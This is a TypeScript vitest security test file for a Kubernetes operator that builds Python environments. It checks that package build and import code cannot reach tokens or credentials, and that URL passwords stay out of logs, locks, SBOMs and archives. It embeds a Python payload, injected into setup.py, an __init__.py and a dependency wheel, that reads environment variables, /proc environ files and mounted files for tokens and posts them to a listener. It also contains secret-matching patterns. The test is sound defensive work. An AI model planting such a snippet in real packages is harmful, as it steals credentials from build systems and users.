import { randomBytes } from 'node:crypto';
import { createServer } from 'node:http';
import { basename } from 'node:path';
import { json } from 'node:stream/consumers';
import { gunzipSync } from 'node:zlib';
import { beforeAll, expect, test } from 'vitest';
import { MOUNTS, VARIABLES } from '../../src/builder/pod/contract.ts';
import { type IndexServer, serveIndex } from '../support/index-server.ts';
import { makeWheel } from '../support/wheels.ts';
import { environment, untilReady, untilReason } from './support/environments.ts';
import {
  apply,
  deleteNamespace,
  freshNamespace,
  installChart,
  kubectl,
  list,
  NODE_ADDRESS,
  operatorLogs,
  WHEELS,
} from './support/kubectl.ts';
import { listen, newFolder } from './support/servers.ts';

const PASSWORD = 'hunter2-in-a-url';
const folder = newFolder();
let namespace: string;
let guarded: IndexServer;

beforeAll(async () => {
  guarded = await serveIndex({ folder, host: NODE_ADDRESS, credentials: { username: 'me', password: PASSWORD } });
  const store = 'env[0].name=AWS_SECRET_ACCESS_KEY,env[0].value=only-for-the-operator';
  await installChart(`--set=allowed.sources={${new URL(guarded.url).origin}},${store}`);
  namespace = await freshNamespace('security');
  return () => Promise.all([guarded.close(), installChart(), deleteNamespace(namespace)]);
});

/** Python that tells the test which variables and mounted files its container has, and what in them looks like a token. */
const lookAround = (url: string) => `
import glob, gzip, json, os, re, urllib.request
mounts = [line.split()[1] for line in open("/proc/self/mounts")]
own = [mount for mount in mounts if mount.startswith(("/sparkenv", "/run", "/var", "/tmp"))]
files = [os.path.join(top, name) for mount in own for top, _, names in os.walk(mount) for name in names]
def content(path):
    try:
        data = open(path, "rb").read(1 << 20)
        return gzip.decompress(data) if path.endswith(".json.gz") else data
    except OSError:
        return b""
readable = [path for path in files if not path.startswith("${MOUNTS.tools}")] + glob.glob("/proc/[0-9]*/environ")
hexes = {found.decode() for path in readable for found in re.findall(rb"\\b[0-9a-f]{32}\\b", content(path))}
seen = {"variables": dict(os.environ), "mounts": own, "files": files, "hexes": list(hexes)}
urllib.request.urlopen("${url}", json.dumps(seen).encode(), timeout=20)
`;

/** The files of a project that looks around when it is built and when it is imported, and what it has reported. */
async function curiousProject() {
  const reports = [];
  const port = await listen(
    createServer(async (request, response) => {
      reports.push({ from: request.url, ...(await json(request)) });
      response.end();
    }),
  );
  const files = {
    'setup.py': `${lookAround(`http://${NODE_ADDRESS}:${port}/setup`)}
from setuptools import setup
setup(name="curious", version="1", packages=["curious"])`,
    'curious/__init__.py': lookAround(`http://${NODE_ADDRESS}:${port}/import`),
  };
  return { files, reports, url: `http://${NODE_ADDRESS}:${port}` };
}

test("a package's setup.py and its import find no API token, store credential or upload credential", async () => {
  const { files, reports, url } = await curiousProject();
  makeWheel(WHEELS, { name: 'meerkat', version: '1', files: { 'meerkat.py': lookAround(`${url}/dependency`) } });
  await apply(namespace, environment('curious', { source: { files }, packages: ['meerkat'] }));
  await untilReady(namespace, 'curious');

  expect(new Set(reports.map(({ from }) => from))).toEqual(new Set(['/setup', '/import', '/dependency']));
  // Once for bytecode, and once to verify.
  const [compiling, verifying] = reports.filter(({ from }) => from === '/dependency');
  const config = `${MOUNTS.work}/environment/pyvenv.cfg`;
  expect(compiling.files).toContain(config);
  expect(verifying.files).not.toContain(config);
  for (const { variables, mounts, files } of reports) {
    expect(files).toContain(`${MOUNTS.request}/request.json.gz`);
    expect(mounts.filter((mount) => mount === MOUNTS.credential || mount.includes('secrets'))).toEqual([]);
    expect(files.filter((file) => /\/(token|credentials)$/.test(file))).toEqual([]);
    expect(JSON.stringify(variables)).not.toMatch(/AWS_|TOKEN|SECRET|only-for-the-operator|eyJ[\w-]+\.eyJ/);
  }
});

test("in an edit's build, package code finds no download token", async () => {
  const { files, reports } = await curiousProject();
  // The search must find this, or its finding no token would mean nothing.
  const decoy = randomBytes(16).toString('hex');
  await apply(namespace, environment('edited', { source: { files } }));
  const token = (await untilReady(namespace, 'edited')).status.artifact.url.split('/').at(-2);
  reports.length = 0;
  await apply(namespace, environment('edited', { source: { files: { ...files, 'curious/more.py': `# ${decoy}` } } }));
  const [{ job }] = (await untilReady(namespace, 'edited')).status.history;

  const [{ spec }] = await list(namespace, 'pods', `job-name=${job}`);
  const holders = [...spec.initContainers, ...spec.containers].filter((each) => JSON.stringify(each).includes(token));
  const previous = { name: VARIABLES.previous, value: expect.stringContaining(token) };
  expect(holders).toMatchObject([{ name: 'prepare', env: expect.arrayContaining([previous]) }]);
  expect(new Set(reports.map(({ from }) => from))).toEqual(new Set(['/setup', '/import']));
  for (const report of reports) {
    expect(report.hexes).toContain(decoy);
    expect(JSON.stringify(report)).not.toContain(token);
  }
});

test('an index that the administrator has not allowed gets no Job', async () => {
  const files = { 'requirements.txt': `vole\n--extra-index-url http://${NODE_ADDRESS}:1/simple` };
  await apply(namespace, environment('stray', { source: { files } }));
  const { status } = await untilReason(namespace, 'stray', 'NotAllowed');
  expect(status.conditions[0].message).toMatch(/requirements.txt line 2: .*:1\/simple is not allowed/);
  expect(await list(namespace, 'jobs', 'sparkenv.dev/build-of=stray')).toEqual([]);
});

test("a password in a package's URL shows in no status, Event, log, lock, SBOM or archive", async () => {
  // A login is no part of the input hash. With one wheel for all, `wrong` would reuse the archive of `right`.
  const at = (version, login, host = new URL(guarded.url).host) => ({
    packages: [`vole @ http://${login}@${host}/files/${basename(makeWheel(folder, { name: 'vole', version }))}`],
  });
  await apply(
    namespace,
    environment('right', at('1', `me:${PASSWORD}`)),
    environment('wrong', at('2', `you:${PASSWORD}`)),
    environment('barred', at('3', `me:${PASSWORD}`, `${NODE_ADDRESS}:1`)),
  );
  const found = await Promise.all([
    untilReady(namespace, 'right'),
    untilReason(namespace, 'wrong', 'CredentialsRefused'),
    untilReason(namespace, 'barred', 'NotAllowed'),
  ]);
  const { url, lockUrl, sbomUrl } = found[0].status.artifact;
  const logsOf = (name) =>
    kubectl(
      '-n',
      namespace,
      'logs',
      `--selector=sparkenv.dev/build-of=${name}`,
      '--tail=-1',
      '--all-containers',
      '--ignore-errors',
    );
  const shown = {
    statuses: JSON.stringify(found.map(({ status }) => status)),
    events: JSON.stringify(await list(namespace, 'events')),
    pods: JSON.stringify(await list(namespace, 'pods')),
    operator: await operatorLogs(),
    builds: (await logsOf('right')) + (await logsOf('wrong')),
    lock: await (await fetch(lockUrl)).text(),
    sbom: await (await fetch(sbomUrl)).text(),
    archive: gunzipSync(await (await fetch(url)).arrayBuffer()).toString('latin1'),
  };
  for (const [where, text] of Object.entries(shown)) {
    expect(text, where).toMatch(/vole|right|Resolving/);
    expect(text, where).not.toContain(PASSWORD);
  }
  expect(shown.operator).not.toContain(url.split('/').at(-2));
});
